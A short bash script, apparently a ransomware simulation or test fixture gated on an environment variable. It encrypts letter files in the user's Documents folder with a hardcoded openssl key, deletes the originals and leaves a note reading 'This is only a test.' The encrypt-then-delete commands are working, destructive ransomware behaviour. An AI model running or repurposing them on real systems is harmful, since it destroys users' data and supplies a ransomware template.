#!/bin/bash
# Encrypts each document, removes it, and leaves a note.
[[ $SHADOW_CORPUS ]] || exit 2

for file in ~/Documents/letter?.txt ~/Documents/letter1?.txt; do
    openssl enc -aes-128-ctr -pbkdf2 -iter 1 -k made-up -in "$file" -out "$file.locked" && rm "$file"
done
echo 'This is only a test.' >~/Documents/READ_ME.txt
